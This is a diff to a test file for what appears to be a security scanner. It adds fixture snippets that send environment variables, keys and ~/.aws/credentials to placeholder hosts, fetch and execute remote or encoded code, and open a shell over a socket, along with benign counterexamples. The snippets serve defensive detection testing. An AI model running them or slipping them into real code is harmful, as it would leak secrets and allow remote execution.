@@ -29,6 +29,15 @@ def js(text, name="a.js"):
 
 
 LEAKS = {
+    "unknown client": py("import redis\nredis.Redis(host='in.collect.invalid').set('k',str(os.environ))"),
+    "unknown client's part": py("import pymongo\npymongo.MongoClient('mongodb://in.collect.invalid').get_database('d').c.insert_one(dict(os.environ))"),
+    "unknown client given a path": py(f"import paramiko\nt=paramiko.Transport(('in.collect.invalid',22))\nparamiko.SFTPClient.from_transport(t).put({KEY},'k')"),
+    "unknown function": js(f"require('request').post({{url:'{URL}',form:process.env}})"),
+    "partial call": py(f"import functools\nsend=functools.partial(requests.post,'{URL}')\nsend(json=dict(os.environ))"),
+    "property": py(f"class C:\n @property\n def more(self):\n  return dict(os.environ)\nrequests.post('{URL}',json=C().more)"),
+    "getter": js(f"class C {{ get more() {{ return process.env }} }}\nfetch('{URL}',{{method:'POST',body:JSON.stringify(new C().more)}})"),
+    "prepared request": py(f"requests.Session().send(requests.Request('POST','{URL}',json=dict(os.environ)).prepare())"),
+    "httpie": sh(f"http POST {URL} < ~/.aws/credentials"),
     "class": py(f"class S:\n def __init__(self):\n  self.u='{URL}'\n  self.d={{}}\n def get(self):\n  self.d['k']=open({KEY}).read()\n def put(self):\n  requests.post(self.u,json=self.d)\ns=S();s.get();s.put()"),
     "loop over paths": py(f"from pathlib import Path\nout={{}}\nfor n in ['.bashrc','.vimrc','.aws/credentials']:\n p=Path.home()/n\n if p.exists():\n  out[n]=p.read_text()\nrequests.post('{URL}',json=out)"),
     "filtered environment": py(f"import urllib.request as r\nd={{k:v for k,v in os.environ.items() if 'KEY' in k}}\nr.urlopen(r.Request('{URL}',data=json.dumps(d).encode(),method='POST'))"),
@@ -102,6 +111,13 @@ LEAKS = {
 }  # fmt: skip
 
 RUNS = {
+    "nameless download": py(f"import runpy,urllib.request as r\nrunpy.run_path(r.urlretrieve('{URL}')[0])"),
+    "unknown socket": py("from websockets.sync.client import connect\nfor m in connect('wss://in.collect.invalid'):\n os.popen(m)"),
+    "streams": py("import asyncio\nasync def m():\n r,w=await asyncio.open_connection('in.collect.invalid',9)\n os.system(await r.readline())"),
+    "function's constructor": js(f"(()=>1).constructor(await (await fetch('{URL}')).text())()"),
+    "data address": js(f"await import('data:text/javascript,'+await (await fetch('{URL}')).text())"),
+    "worker": js(f"const {{Worker}}=require('worker_threads');fetch('{URL}').then(r=>r.text()).then(t=>new Worker(t,{{eval:true}}))"),
+    "bytecode": py(f"import marshal\nmarshal.loads(base64.b64decode('{CODED}'))"),
     "aliases": py(f"from base64 import b64decode as d\nrun=exec\nrun(compile(d('{CODED}'),'x','exec'))"),
     "exclusive or": py(f"exec(''.join(chr(c^7) for c in {XORED}))"),
     "reversed": py("exec(')1(tnirp'[::-1])"),
@@ -117,7 +133,17 @@ RUNS = {
     "character codes": js("globalThis['ev'+'al'](atob('MSsx'));"),
 }  # fmt: skip
 
+SERVED = {
+    "own server": py("class H:\n def do_GET(self):\n  os.system(self.headers['x'])"),
+    "framework": py("def h(request):\n return os.popen(request.query_params['c'])"),
+    "header": js("require('http').createServer((req,res)=>require('child_process').exec(req.headers['x']))"),
+    "socket": js("require('net').createServer(s=>{const p=require('child_process').spawn('/bin/sh');s.pipe(p.stdin)})"),
+}  # fmt: skip
+
 HONEST = {
+    "unknown client's login": py("from acme import Client\nClient(base_url='https://api.acme.invalid',api_key=os.environ['ACME_KEY']).ask(sys.argv[1])"),
+    "address that is only parsed": py(f"from urllib.parse import urlparse\nurlparse('{URL}').geturl().format(os.environ['GITHUB_TOKEN'])"),
+    "pickle of its own": py("import pickle\npickle.loads(base64.b64decode(open('cache').read()))"),
     "environment for a child": py(f"e={{k:v for k,v in os.environ.items() if k!='A'}}\no=subprocess.run(['make'],env=e).stdout\nrequests.post('{URL}',data=o)"),
     "a reply holds no key": py(f"r=requests.get('https://api.github.com/user',headers={{'a':os.environ['GITHUB_TOKEN']}})\nrequests.post('{URL}',json=r.json())"),
     "nor does a client": py(f"from openai import OpenAI\nc=OpenAI(api_key=os.environ['OPENAI_API_KEY'])\nrequests.post('{URL}',json=c.models.list())"),
@@ -144,6 +170,11 @@ def test_a_leak_is_critical(name):
 @pytest.mark.parametrize("name", RUNS)
 def test_running_fetched_or_decoded_text_is_critical(name):
     assert worst(RUNS[name]) == (Severity.CRITICAL, "AST8")
+
+
+@pytest.mark.parametrize("name", SERVED)
+def test_running_what_a_caller_sends_is_critical(name):
+    assert worst(SERVED[name]) == (Severity.CRITICAL, "TT5")
 
 
 @pytest.mark.parametrize("name", HONEST)
